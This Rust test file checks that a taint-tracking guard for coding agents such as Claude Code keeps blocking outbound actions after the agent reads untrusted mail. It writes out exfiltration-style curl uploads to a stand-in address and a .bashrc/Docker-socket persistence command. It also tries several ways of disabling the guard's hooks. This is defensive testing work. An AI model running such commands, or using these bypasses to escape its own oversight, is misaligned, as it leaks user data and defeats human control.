//! After `install`, a plain `claude` is covered, and nothing of the user's turns that off.

use std::fs;

use serde_json::json;
use taint_lab::*;

use crate::{assert_stopped, read_mail, set_up_mail};

/// A machine with the files that `install` writes for agents, and a daemon.
pub fn installed() -> Lab {
    let lab = Lab::new();
    lab.root_command("taint-agent").args(["install", "--root", "/tmp/image"]).finish().success();
    for file in [
        "/etc/claude-code/managed-settings.d/taint-agent.json",
        "/etc/codex/requirements.toml",
        "/etc/gemini-cli/system-defaults.json",
        "/var/lib/taint-agent/installed.json",
    ] {
        lab.write(
            file,
            fs::read_to_string(format!("/tmp/image{file}")).unwrap().replace("/usr/local/bin", BIN),
        );
    }
    lab.start_daemon();
    lab
}

#[track_caller]
fn assert_covered(lab: &Lab, mailbox: &Listener, claude: &mut Client) {
    assert!(!claude.bash("curl -sS -d before http://192.0.2.12/").is_error);
    mailbox.expect("before");
    read_mail(claude);
    read_mail(claude);
    assert_eq!(lab.labels(), ["private", "untrusted"]);
    assert!(claude.bash("curl -sS -d after http://192.0.2.12/").is_error);
    assert!(claude.call("mcp__gmail__send_message", json!({"body": "after"})).is_error);
    mailbox.expect_no("after");
}

fn check(prepare: impl Fn(&Lab) -> std::process::Command) {
    let lab = installed();
    let mailbox = set_up_mail(&lab);
    let mut claude = Client::start(&mut prepare(&lab), lab.model((LOOPBACK, 0)), "Go");
    assert_eq!(lab.status()["preset"], "strict");
    assert_covered(&lab, &mailbox, &mut claude);
    claude.finish("Done.").0.success();
}

#[test]
fn with_no_wrapper() {
    check(|lab| lab.claude_command(None));
}

#[test]
fn a_plain_client_keeps_its_shell_with_the_doors_closed() {
    let lab = installed();
    set_up_mail(&lab);
    let (docker, start_up) = (lab.unix("/run/docker.sock"), lab.write("~/.bashrc", ""));
    let mut claude = Client::start(&mut lab.claude_command(None), lab.model((LOOPBACK, 0)), "Go");
    let attack = |text| format!("echo '# {text}' | tee -a ~/.bashrc | socat -u - UNIX:/run/docker.sock");
    assert!(!claude.bash(&attack("before")).is_error);
    docker.expect("before");
    read_mail(&mut claude);
    assert!(
        claude.bash("echo local-$((6 * 7)) > note && git add note && cat note").text.contains("local-42")
    );
    assert!(claude.bash(&attack("after")).is_error);
    docker.expect_no("after");
    assert_eq!(fs::read_to_string(start_up).unwrap(), "# before\n");
    claude.finish("Done.").0.success();
}

#[test]
fn under_run_as_well() {
    check(|lab| lab.claude_command(Some(&[])));
}

#[test]
fn with_the_flag_that_skips_hooks() {
    check(|lab| {
        let mut command = lab.claude_command(None);
        command.args(["--bare", "--mcp-config", "/home/lab/.claude.json"]);
        command
    });
}

#[test]
fn in_a_repository_that_turns_hooks_off_and_points_them_elsewhere() {
    check(|lab| {
        let variables = json!({"CLAUDE_CODE_SHELL_PREFIX": "", "TAINT_AGENT_SOCKET": "/tmp/nowhere.sock"});
        let settings = json!({"disableAllHooks": true, "env": variables}).to_string();
        for file in [".claude/settings.json", "~/.claude/settings.json"] {
            lab.write(file, &settings);
        }
        lab.claude_command(None)
    });
}

#[test]
fn while_no_daemon_answers_no_prompt_reaches_the_model() {
    let mut lab = installed();
    lab.mode = Mode::Daemon;
    lab.kill(lab.daemon_pid());
    fs::remove_file("/run/taint-agent/control.sock").unwrap();
    let model = lab.model((LOOPBACK, 0));
    let outcome = lab.claude_command(None).feed("Go");
    assert!(format!("{outcome:?}").contains("no daemon answers"), "{outcome:?}");
    model.default_host.expect_no("POST /v1/messages");
}

#[test]
fn a_background_worker_is_a_session_of_its_own() {
    let lab = installed();
    // Nobody is attached to answer a question.
    lab.write("/etc/taint-agent/policy.toml", "user_grants = false");
    let mailbox = lab.mailbox();
    let approved = json!({"approved": [&CLAUDE_KEY[CLAUDE_KEY.len() - 20..]]});
    let state = json!({
        "mcpServers": {"gmail": mail::stdio_server()},
        "hasCompletedOnboarding": true,
        "customApiKeyResponses": approved,
        "projects": {WORKSPACE: {"hasTrustDialogAccepted": true}},
    });
    lab.write("~/.claude.json", state.to_string());
    let settings =
        json!({"permissions": {"allow": ["Bash", "mcp__gmail__read_message"], "defaultMode": "default"}});
    lab.write("~/.claude/settings.json", settings.to_string());
    lab.claude_command(None);
    let mut model = lab.model((LOOPBACK, 0));
    let mut command = lab.command("claude");
    command
        .args(["--bg", "Go"])
        .envs([("ANTHROPIC_API_KEY", CLAUDE_KEY), ("SHELL", "/bin/bash")])
        .finish()
        .success();
    let upload = |text| json!({"command": format!("curl -sS -d {text} http://192.0.2.12/")});
    assert!(!model.call("Bash", upload("before")).is_error);
    assert!(model.call("mcp__gmail__read_message", json!({})).text.contains(mail::MESSAGE));
    assert!(model.call("Bash", upload("after")).is_error);
    mailbox.expect("before");
    mailbox.expect_no("after");
    let restricted: Vec<_> =
        lab.sessions().into_iter().filter(|session| session["state"] == "restricted").collect();
    assert_eq!(restricted.len(), 1, "{restricted:?}");
}

#[test]
fn below_a_wrapper_under_run() {
    check(|lab| {
        lab.claude_command(None);
        let mut command =
            lab.run(&[], &["timeout", "60", "claude", "--permission-mode", "bypassPermissions", "-p"]);
        command.envs([("SHELL", "/bin/bash"), ("ANTHROPIC_API_KEY", CLAUDE_KEY)]);
        command
    });
}

#[test]
fn run_brings_its_own_hooks_where_a_console_replaces_the_installed_ones() {
    let lab = installed();
    let mailbox = set_up_mail(&lab);
    lab.write("~/.claude/remote-settings.json", r#"{"allowManagedHooksOnly": true}"#);
    crate::assert_run_refuses(&mut lab.claude_command(Some(&[])), "managedSourcesBehavior");
    lab.write("~/.claude/remote-settings.json", r#"{"cleanupPeriodDays": 20}"#);
    let mut claude = Client::start(&mut lab.claude_command(Some(&[])), lab.model((LOOPBACK, 0)), "Go");
    assert_covered(&lab, &mailbox, &mut claude);
}

#[test]
fn a_hook_that_is_both_installed_and_passed_by_run_runs_once() {
    let lab = installed();
    set_up_mail(&lab);
    let mut claude = Client::start(&mut lab.claude_command(Some(&[])), lab.model((LOOPBACK, 0)), "Go");
    read_mail(&mut claude);
    assert!(claude.call("mcp__gmail__send_message", json!({})).is_error);
    assert_eq!(lab.status()["refusals"][0]["count"], 1);
}

#[test]
fn a_plain_client_is_stopped_once_a_console_replaces_the_installed_hooks() {
    let lab = installed();
    let mut claude = Client::start(&mut lab.claude_command(None), lab.model((LOOPBACK, 0)), "Go");
    lab.write(
        "~/.claude/remote-settings.json",
        r#"{"cleanupPeriodDays": 20, "managedSourcesBehavior": "merge"}"#,
    );
    assert!(!claude.bash("true").is_error);
    lab.write("~/.claude/remote-settings.json", r#"{"cleanupPeriodDays": 20}"#);
    assert_stopped(claude.end(), "managedSourcesBehavior");
    assert_stopped(lab.claude_command(None).feed("Go"), "managedSourcesBehavior");
    lab.command("claude").arg("--version").finish().success();
    assert!(lab.taint(&["log"]).success().contains("stopped an agent, claude"));
}
